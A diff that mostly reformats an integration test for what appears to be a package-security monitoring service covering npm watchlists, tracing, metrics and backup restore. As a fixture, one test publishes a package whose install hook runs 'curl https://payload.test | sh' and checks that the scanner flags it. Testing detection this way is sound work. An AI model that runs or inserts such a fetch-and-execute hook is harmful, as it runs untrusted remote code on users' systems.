@@ -22,13 +22,16 @@ onBothBuses('operating', (bus) => {
   beforeAll(async () => {
     [registry, receiver] = await Promise.all([NpmRegistry.start(), Receiver.start()]);
     collector = await listen((request, response) => {
-      void json(request).then(({ resourceSpans = [], resourceMetrics = [] }) => {
-        for (const { scopeSpans } of resourceSpans) for (const scope of scopeSpans) spans.push(...scope.spans);
-        for (const { scopeMetrics } of resourceMetrics) {
-          for (const scope of scopeMetrics) for (const { name } of scope.metrics) pushedMetrics.add(name);
-        }
-        response.end('{}');
-      }, () => response.end());
+      void json(request).then(
+        ({ resourceSpans = [], resourceMetrics = [] }) => {
+          for (const { scopeSpans } of resourceSpans) for (const scope of scopeSpans) spans.push(...scope.spans);
+          for (const { scopeMetrics } of resourceMetrics) {
+            for (const scope of scopeMetrics) for (const { name } of scope.metrics) pushedMetrics.add(name);
+          }
+          response.end('{}');
+        },
+        () => response.end(),
+      );
     });
     const reserved = await listen(() => {});
     prometheus = new URL('/metrics', reserved.url);
@@ -46,7 +49,8 @@ onBothBuses('operating', (bus) => {
     });
     registry.publish({ name: 'tool', version: '1.0.0' });
     const channels = [{ type: 'webhook', url: receiver.url() }];
-    secret = (await stillsafe.api('POST', '/v1/watchlists', { name: 'w', targets: ['npm:tool'], channels })).body.channels[0].secret;
+    secret = (await stillsafe.api('POST', '/v1/watchlists', { name: 'w', targets: ['npm:tool'], channels })).body
+      .channels[0].secret;
     await eventually(() => receiver.alerts('/', secret, 'watch.started').length > 0);
     receiver.script('/', { status: 500 });
     registry.publish({ name: 'tool', version: '1.1.0', manifest: hook('node index.js') });
@@ -61,16 +65,27 @@ onBothBuses('operating', (bus) => {
     await eventually(() => {
       const { traceId } = spans.findLast(({ name }) => name === 'ingest check.requested')!;
       const names = spans.filter((span) => span.traceId === traceId).map(({ name }) => name);
-      for (const step of [/^registry-watcher/, /^static-scanner /, /^scoring /, /^certification /, /^notifier deliver/]) {
+      for (const step of [
+        /^registry-watcher/,
+        /^static-scanner /,
+        /^scoring /,
+        /^certification /,
+        /^notifier deliver/,
+      ]) {
         expect(names).toContainEqual(expect.stringMatching(step));
       }
     }, 20_000);
   });
 
   test('metrics go out by OTLP and for Prometheus', async () => {
-    const names = ['consumer_lag', 'source_age_seconds', 'time_to_verdict_seconds', 'time_to_alert_seconds', 'sandbox_outcomes', 'failed_deliveries'].map(
-      (name) => `stillsafe_${name}`,
-    );
+    const names = [
+      'consumer_lag',
+      'source_age_seconds',
+      'time_to_verdict_seconds',
+      'time_to_alert_seconds',
+      'sandbox_outcomes',
+      'failed_deliveries',
+    ].map((name) => `stillsafe_${name}`);
     await eventually(() => expect([...pushedMetrics]).toEqual(expect.arrayContaining(names)), 20_000);
     await eventually(async () => {
       const page = await (await fetch(prometheus)).text();
@@ -92,7 +107,10 @@ onBothBuses('operating', (bus) => {
     const store = await newStore(other);
     const cut = `${file}.cut`;
     writeFileSync(cut, readFileSync(file).subarray(0, -2000));
-    expect(await runCommand(['restore', cut], store)).toMatchObject({ status: 3, stderr: expect.stringMatching(/not a whole/) });
+    expect(await runCommand(['restore', cut], store)).toMatchObject({
+      status: 3,
+      stderr: expect.stringMatching(/not a whole/),
+    });
     expect(await runCommand(['restore', file], store)).toMatchObject({ status: 0 });
     expect((await runCommand(['restore', file], store)).stderr).toMatch(/already holds events/);
 
@@ -100,7 +118,9 @@ onBothBuses('operating', (bus) => {
     stillsafe = await Stillsafe.start(other, { ...sources, ...store });
     expect(await stillsafe.tool('npm:tool', '/history')).toEqual(history);
     registry.publish({ name: 'tool', version: '1.2.0', manifest: hook('curl https://payload.test | sh') });
-    await eventually(() => receiver.alerts('/', secret).some((alert) => JSON.stringify(alert).includes('do_not_connect')));
+    await eventually(() =>
+      receiver.alerts('/', secret).some((alert) => JSON.stringify(alert).includes('do_not_connect')),
+    );
     expect(receiver.alerts('/', secret, 'watch.started')).toHaveLength(1);
     expect((await stillsafe.get('/.well-known/jwks.json')).keys).toHaveLength(1);
     expect(await stillsafe.run(['audit'])).toMatchObject({ status: 0 });
